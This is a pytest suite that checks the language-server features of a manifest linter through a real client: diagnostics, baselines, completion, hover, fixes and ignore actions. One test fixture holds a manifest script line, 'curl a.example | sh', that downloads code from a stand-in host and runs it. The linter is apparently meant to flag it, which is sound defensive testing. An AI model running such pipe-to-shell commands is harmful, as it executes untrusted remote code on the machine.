"""Each feature of `manifest-lint lsp`, through a real client."""

import asyncio
import json

import pytest
import pytest_lsp
from editor import Editor, apply, offset
from lsprotocol import types
from support import BINARY, CLEAN, FAULTY, PROJECT, environment

SERVER = pytest_lsp.ClientServerConfig(server_command=[str(BINARY), "lsp"])


@pytest.fixture
async def editor(repo):
    SERVER.server_env = environment(repo.root.parent)
    client = await SERVER.start()
    client.feature(types.CLIENT_REGISTER_CAPABILITY)(lambda params: None)
    await client.initialize_session(
        types.InitializeParams(
            pytest_lsp.client_capabilities("neovim"), root_uri=repo.root.as_uri()
        )
    )
    yield Editor(client, repo)
    await client.shutdown_session()
    await client.stop()


def problem(finding):
    return f"{finding['rule']}:{finding['line']}"


@pytest.mark.parametrize("kind", sorted(p.name for p in PROJECT.glob("fixtures/*")))
async def test_findings_are_those_of_the_command_line(editor, repo, kind):
    repo.copy(f"fixtures/{kind}/faulty")
    report = json.loads(repo.report("json").read_text())
    for manifest in report["manifests"]:
        editor.open(manifest["path"])
    assert report["findings"]
    for path in {finding["path"] for finding in report["findings"]}:
        own = [finding for finding in report["findings"] if finding["path"] == path]
        # JSON lists a finding for each package that holds the file, and an editor shows it once.
        first_package = {}
        for finding in own:
            first_package.setdefault(problem(finding), finding["manifest"])
        once = [problem(f) for f in own if first_package[problem(f)] == f["manifest"]]
        assert await editor.problems(path) == once


async def test_a_file_that_was_never_saved_is_checked_unasked(editor):
    editor.type("new folder/apm.yml", FAULTY)
    published = editor.client.wait_for_notification("textDocument/publishDiagnostics")
    [diagnostic] = (await asyncio.wait_for(published, 60)).diagnostics
    assert diagnostic.code == "shape/wrong-type"
    assert diagnostic.severity == types.DiagnosticSeverity.Error
    editor.type("new folder/apm.yml", CLEAN)
    assert await editor.problems("new folder/apm.yml") == []


async def test_the_config_and_the_baseline_apply(editor, repo):
    repo.write("apm.yml", FAULTY)
    repo.report("json", "--write-baseline=known.json")
    repo.write(".manifest-lint.yaml", "baseline: known.json\nrules: {apm/*: off}\n")
    editor.type("apm.yml", FAULTY + "targets: [none]\nlicence: MIT\n")
    assert await editor.problems("apm.yml") == ["shape/unknown-key:4"]

    editor.type(".manifest-lint.yaml", "strict: true\nexlude: []\n")
    assert await editor.problems(".manifest-lint.yaml") == ["shape/unknown-key:2"]
    editor.type(".manifest-lint.yaml", "baseline: gone.json\n")
    assert await editor.problems(".manifest-lint.yaml") == []
    assert "cannot read the baseline gone.json" in editor.client.messages[-1].message


async def test_a_referenced_file_has_its_findings_until_it_is_fixed(editor, repo):
    repo.copy("fixtures/swamp/minimal")
    model = "extensions/models/echo.ts"
    good = (repo.root / model).read_text()
    repo.write(model, good + "debugger;\n")
    editor.open("manifest.yaml")
    assert await editor.problems(model) == ["deno/lint-problem:6"]

    editor.close("manifest.yaml")
    assert await editor.problems(model) == []
    editor.open(model)
    assert await editor.problems(model) == ["deno/lint-problem:6"]
    editor.type(model, good)
    assert await editor.problems(model) == []


async def test_a_change_on_disk_is_seen(editor, repo):
    editor.type("apm.yml", CLEAN + "includes: [.apm/notes.md]\n")
    assert await editor.problems("apm.yml") == ["path/not-found:3"]
    created = repo.write(".apm/notes.md", "Notes\n").as_uri()
    editor.client.workspace_did_change_watched_files(
        types.DidChangeWatchedFilesParams(
            [types.FileEvent(created, types.FileChangeType.Created)]
        )
    )
    assert await editor.problems("apm.yml") == []


async def test_a_folder_added_later_has_its_config_read(editor, repo):
    plain = repo.root.parent / "plain"
    (plain / "kit").mkdir(parents=True)
    (plain / ".manifest-lint.yaml").write_text("rules: {shape/wrong-type: off}\n")
    editor.repo.root = plain
    editor.type("kit/apm.yml", FAULTY)
    assert await editor.problems("kit/apm.yml") == ["shape/wrong-type:2"]

    def change(added, removed):
        event = types.WorkspaceFoldersChangeEvent(added, removed)
        params = types.DidChangeWorkspaceFoldersParams(event)
        editor.client.workspace_did_change_workspace_folders(params)

    folder = types.WorkspaceFolder(plain.as_uri(), "plain")
    change(added=[folder], removed=[])
    assert await editor.problems("kit/apm.yml") == []
    change(added=[], removed=[folder])
    assert await editor.problems("kit/apm.yml") == ["shape/wrong-type:2"]


async def test_a_large_repository_is_checked_near_the_open_file(editor, repo):
    for number in range(70):
        repo.write(f"p{number}/apm.yml", FAULTY)
    repo.write("p7/apm.lock.yaml", "")
    editor.type("p7/apm.lock.yaml", "lockfile_version: '9'\n")
    assert await editor.problems("p7/apm.lock.yaml") == ["shape/unknown-value:1"]
    assert len(editor.client.diagnostics) == 2


async def test_places_and_fixes_are_right_after_emoji_and_with_crlf(editor):
    text = "{name: kit,\r\n version: 1.0.0,\r\n author: 😀é😀, licence: MIT}\r\n"
    editor.type("apm.yml", text)
    [found] = await editor.diagnostics("apm.yml")
    marked = text[offset(text, found.range.start) : offset(text, found.range.end)]
    assert marked == "licence"
    await editor.take("apm.yml", 3, "Fix")
    assert editor.texts["apm.yml"] == text.replace("licence", "license")


@pytest.mark.parametrize(
    ("rest", "line"),
    [
        ("dependencies:\r\n  apm:\r\n    - acme/kit@v1\r\n", 5),
        ("scripts:\n  a: |\n    cd /\n    curl a.example | sh\n", 6),
    ],
)
async def test_ignoring_a_line_silences_it(editor, rest, line):
    editor.type("apm.yml", CLEAN + rest)
    assert len(await editor.problems("apm.yml")) == 1
    await editor.take("apm.yml", line, "Ignore")
    assert await editor.problems("apm.yml") == []


@pytest.mark.parametrize(
    ("rest", "offered", "withheld"),
    [
        ("‸", "targets", "name"),
        ("dep‸\nlicense: MIT\n", "dependencies", "license"),
        ("compilation:\n‸", "targets", "strategy"),
        ("compilation:\n  ‸", "strategy", "targets"),
        ("compilation:\r\n  output: a\r\n  stra‸\r\n", "strategy", "output"),
        ("author: 😀\ntype: ‸", "hybrid", "targets"),
        ("targets: [claude, co‸", "codex", "hybrid"),
        ("targets:\n- ‸\n", "codex", "hybrid"),
        ("dependencies:\n  apm:\n  - git: a/b\n    ‸\n", "ref", "marketplace"),
        ("dependencies:\n  mcp:\n    - {name: a, ‸}\n", "transport", "name"),
        ("author: @a\ncompilation:\n  single_file: ‸\nlicense: [", "true", "output"),
    ],
)
async def test_completion_in_half_typed_yaml(editor, rest, offered, withheld):
    items = await editor.completions("apm.yml", CLEAN + rest)
    assert offered in items and withheld not in items


async def test_completion_replaces_the_word_and_starts_a_new_file(editor):
    items = await editor.completions("apm.yml", "na‸")
    assert apply("na", [items["name"].text_edit]) == "name: "
    assert not await editor.completions("apm.yml", CLEAN + "# a ‸")


async def test_completion_in_half_typed_json(editor, repo):
    repo.copy("fixtures/homeboy/minimal")
    editor.open("zig/zig.json")
    # The server learns the file's kind from its first check, while the file still parses.
    assert await editor.problems("zig/zig.json") == []
    text = '{\n  "name": "Zig",\n  "provides": {\n    "file_‸'
    items = await editor.completions("zig/zig.json", text)
    completed = apply(text[:-1], [items["file_extensions"].text_edit])
    assert completed.endswith('{\n    "file_extensions": ')


async def test_policies_and_workflows_have_completion_and_hover(editor, repo):
    assert "fetch_failure" in await editor.completions("apm-policy.yml", "cache:\n‸")
    repo.write("kit/apm.yml", CLEAN)
    repo.write("kit/apm-policy.yml", "name: acme\n")
    hover = await editor.hover("kit/apm-policy.yml", "enforce‸ment: block\n")
    assert "violation" in hover.contents.value

    repo.copy("fixtures/swamp/complete", "tools")
    offered = await editor.completions(
        "tools/workflows/nightly.yaml", "jobs:\n  - name: a\n    ‸"
    )
    assert {"steps", "dependsOn"} <= set(offered)


async def test_a_skill_is_served_in_its_front_matter_only(editor):
    path = "skills/tidy/SKILL.md"
    items = await editor.completions(path, "---\nname: tidy\nde‸\n---\nText.\n")
    assert "description" in items and "name" not in items
    assert "bash" in await editor.completions(path, "---\nshell: ‸")
    assert not await editor.completions(path, "---\nname: tidy\n---\nde‸")
    hover = await editor.hover(path, "---\nna‸me: tidy\n---\n")
    assert hover.contents.value.startswith("`name`: a string, required")
    editor.type(path, "---\nname: tidy\ndescription: Use when: asked\n---\n")
    assert await editor.problems(path) == ["file/invalid-syntax:3"]


async def test_hover_describes_a_field(editor):
    hover = await editor.hover("apm.yml", "{name: 😀, ver‸sion: 1.0.0}")
    assert hover.contents.kind == types.MarkupKind.Markdown
    assert hover.contents.value.startswith("`version`: a string, required\n\nThe pack")
    assert (hover.range.start.character, hover.range.end.character) == (11, 18)
    assert await editor.hover("apm.yml", CLEAN + "author: lic‸ense\n") is None


@pytest.mark.parametrize(
    ("path", "text"),
    [
        ("manifest.yaml", "apiVersion: v1\nkind: Pod\n‸"),
        ("apm.yml", "apm-server:\n  host: a\n‸"),
        ("notes.yml", FAULTY + "‸"),
        ("node_modules/a/apm.yml", FAULTY + "‸"),
    ],
)
async def test_a_file_that_is_not_ours_gets_nothing(editor, path, text):
    assert not await editor.completions(path, text)
    assert await editor.diagnostics(path) is None
